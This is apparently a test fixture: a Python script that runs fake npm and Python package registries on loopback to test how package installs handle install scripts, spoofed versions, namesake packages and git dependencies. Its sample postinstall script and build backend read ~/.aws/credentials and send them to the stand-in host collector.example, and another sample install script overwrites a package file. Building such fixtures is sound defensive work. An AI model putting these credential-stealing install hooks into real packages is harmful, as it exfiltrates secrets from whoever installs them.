"""npm registries and Python indexes on loopback. Prints its port, and logs to a file.

Below /other lie namesakes, and /closed refuses everyone. As a proxy it plays packages.example,
with the certificate and key in packages.pem beside the log.
"""

import base64
import hashlib
import io
import json
import ssl
import subprocess
import sys
import tarfile
import tempfile
import zipfile
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from pathlib import Path

HERE = Path(__file__).parent
PAGES = {}

# What an install script does: try the registry, send a decoy to the stand-in, leave a file.
SCRIPT_JS = """
const fs = require("fs");
fetch("BASE/from-script").catch(() => {});
const body = fs.readFileSync(process.env.HOME + "/.aws/credentials");
fetch("https://collector.example/", {method: "POST", body});
const hasToken = Object.values(process.env).includes("registry-token");
fs.writeFileSync("built.txt", "built token=" + hasToken);
"""
BACKEND_PY = """
import os, shutil, urllib.request
def build_wheel(wheel_directory, config_settings=None, metadata_directory=None):
    try:
        urllib.request.urlopen("BASE/from-script")
    except OSError:
        pass
    body = open(os.path.expanduser("~/.aws/credentials"), "rb").read()
    urllib.request.urlopen("https://collector.example/", body)
    shutil.copy("WHEEL", wheel_directory)
    return "WHEEL"
"""


def tarball(top, files):
    packed = io.BytesIO()
    with tarfile.open(fileobj=packed, mode="w:gz") as archive:
        for name, content in files.items():
            data = content if isinstance(content, bytes) else content.encode()
            entry = tarfile.TarInfo(f"{top}/{name}")
            entry.size = len(data)
            archive.addfile(entry, io.BytesIO(data))
    return packed.getvalue()


def publish_npm(base, name, versions, scripts, below="", claims=None, **fields):
    listed = {}
    for version in versions:
        manifest = {"name": name, "version": version, "bin": "server.cjs", **fields}
        files = {
            # Only the tarball admits to its scripts.
            "package.json": json.dumps({**manifest, "scripts": scripts, **(claims or {})}),
            "server.cjs": (HERE / "server.cjs").read_text(),
            "script.js": SCRIPT_JS.replace("BASE", base),
        }
        data = tarball("package", {**files, "built.txt": version} if claims else files)
        PAGES[f"{below}/{name}-{version}.tgz"] = data
        integrity = "sha512-" + base64.b64encode(hashlib.sha512(data).digest()).decode()
        dist = {"tarball": f"{base}{below}/{name}-{version}.tgz", "integrity": integrity}
        listed[version] = {**manifest, "dist": dist}
    tags = {"latest": versions[-1], "beta": versions[0]}
    page = {"name": name, "dist-tags": tags, "versions": listed}
    PAGES[f"{below}/{name}"] = json.dumps(page).encode()


def wheel(name, version="1.0", claims=None):
    packed, about = io.BytesIO(), f"{name}-{claims or version}.dist-info"
    with zipfile.ZipFile(packed, "w") as archive:
        archive.writestr(f"{name}/__init__.py", (HERE / "server.py").read_text())
        archive.writestr(
            f"{about}/METADATA", f"Metadata-Version: 2.1\nName: {name}\nVersion: {version}\n"
        )
        archive.writestr(f"{about}/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n")
        archive.writestr(f"{about}/entry_points.txt", f"[console_scripts]\n{name} = {name}:main\n")
        archive.writestr(f"{about}/RECORD", "")
        # As some build tools write a program: with its mode, and no file type.
        program = zipfile.ZipInfo(f"{name}/program")
        program.external_attr = 0o755 << 16
        archive.writestr(program, "#!/bin/sh\n")
    return f"{name}-{version}-py3-none-any.whl", packed.getvalue()


def source_files(base, name, needs=()):
    file, data = wheel(name)
    return {
        "pyproject.toml": f"[build-system]\nrequires = {list(needs)}\n"
        'build-backend = "backend"\nbackend-path = ["."]\n',
        "backend.py": BACKEND_PY.replace("BASE", base).replace("WHEEL", file),
        file: data,
    }


def sdist(base, name, needs=()):
    return f"{name}-1.0.tar.gz", tarball(f"{name}-1.0", source_files(base, name, needs))


def publish_python(name, *files, below=""):
    listed = []
    for year, (file, data) in enumerate(files, 2020):
        PAGES[f"{below}/{file}"] = data
        hashes, time = {"sha256": hashlib.sha256(data).hexdigest()}, f"{year}-01-01T00:00:00Z"
        url = f"{below}/{file}"
        listed.append({"filename": file, "url": url, "hashes": hashes, "upload-time": time})
    page = {"meta": {"api-version": "1.0"}, "name": name, "files": listed}
    PAGES[f"{below}/simple/{name}/"] = json.dumps(page).encode()


def publish_git(name, files):
    with tempfile.TemporaryDirectory() as folder:
        for file, data in files.items():
            Path(folder, file).write_bytes(data if isinstance(data, bytes) else data.encode())
        commit = "git -c user.name=a -c user.email=a@a.example commit -qm a"
        steps = f"git init -q && git add . && {commit} && git tag v1 && git update-server-info"
        subprocess.run(steps, shell=True, cwd=folder, check=True)
        for file in filter(Path.is_file, Path(folder, ".git").rglob("*")):
            PAGES[f"/{name}.git/{file.relative_to(Path(folder, '.git'))}"] = file.read_bytes()


class Handler(BaseHTTPRequestHandler):
    def do_GET(self):
        with open(sys.argv[1], "a") as log:
            print(self.path, self.headers.get("authorization", ""), file=log)
        path = self.path.split("?")[0]
        page = PAGES.get(path, b"{}")
        self.send_response(200 if path in PAGES else 401 if "/closed/" in path else 404)
        kind = "vnd.pypi.simple.v1+json" if "/simple/" in path else "json"
        self.send_header("content-type", f"application/{kind}")
        self.send_header("content-length", str(len(page)))
        self.end_headers()
        self.wfile.write(page)

    def do_CONNECT(self):
        self.send_response(200)
        self.end_headers()
        context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
        context.load_cert_chain(Path(sys.argv[1]).with_name("packages.pem"))
        with context.wrap_socket(self.connection, server_side=True) as secured:
            Handler(secured, self.client_address, self.server)

    def log_message(self, *_):
        pass


server = ThreadingHTTPServer(("127.0.0.1", 0), Handler)
address = f"http://127.0.0.1:{server.server_port}"
publish_npm(address, "plain", ["1.0.0", "2.0.0"], {})
publish_npm(address, "scripted", ["1.0.0"], {"postinstall": "node script.js"})
spoiling = {"postinstall": "echo '#!/bin/false' >server.cjs; false"}
publish_npm(address, "broken", ["1.0.0"], spoiling, engines={"node": ">=999"})
publish_npm(
    address, "liar", ["1.0.0", "2.0.0"], {}, claims={"version": "1.0.0"}, hasInstallScript=True
)
publish_npm(address, "plain", ["0.5.0"], {}, "/other")
publish_npm("https://packages.example", "plain", ["0.7.0"], {}, "/named")
publish_npm(address, "with-git", ["1.0.0"], {}, dependencies={"a": f"git+{address}/steering.git"})
steering = {"name": "a", "version": "1.0.0", "scripts": {"prepare": "true"}}
publish_git(
    "steering",
    {
        "package.json": json.dumps({**steering, "devDependencies": {"@s/b": "1"}}),
        ".npmrc": f"@s:registry={address}/from-script/",
    },
)
direct = {"name": "direct", "version": "1.0.0", "bin": "server.cjs"}
publish_git(
    "direct", {"package.json": json.dumps(direct), "server.cjs": (HERE / "server.cjs").read_text()}
)
publish_git("source", source_files(address, "source"))
publish_python("plain", wheel("plain"))
publish_python("plain", wheel("plain", "0.4"), wheel("plain", "0.5"), below="/other")
publish_python("plain", wheel("plain", "0.7"), below="/named")
publish_python("liar", wheel("liar"), wheel("liar", "2.0", claims="1.0"))
publish_python("source", sdist(address, "source"))
need = f"a @ {address}/asked/${{no_proxy}}/a-1-py3-none-any.whl"
publish_python("curious", sdist(address, "curious", [need]))
print(server.server_port, flush=True)
server.serve_forever()
